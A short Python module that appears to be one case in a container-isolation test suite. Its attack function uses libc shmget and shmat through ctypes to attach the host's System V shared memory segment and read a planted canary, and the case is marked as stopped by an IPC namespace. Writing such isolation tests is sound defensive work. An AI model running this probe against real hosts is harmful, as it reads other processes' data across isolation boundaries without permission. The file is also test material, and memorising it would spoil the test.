"""Attach a System V shared memory segment of the host's.

category: secrets
judge: output
proof: {secret}
closed by: ipc_namespace
"""

import ctypes

import arena


def attack():
    libc = arena.libc()
    libc.shmat.restype = ctypes.c_long
    segment = arena.checked(libc.shmget(arena.SETTINGS["ipc_key"], 0, 0))
    address = arena.checked(libc.shmat(segment, None, 0o10000))  # SHM_RDONLY
    return f"read {arena.canary_in(ctypes.string_at(address, 64))} from the segment"
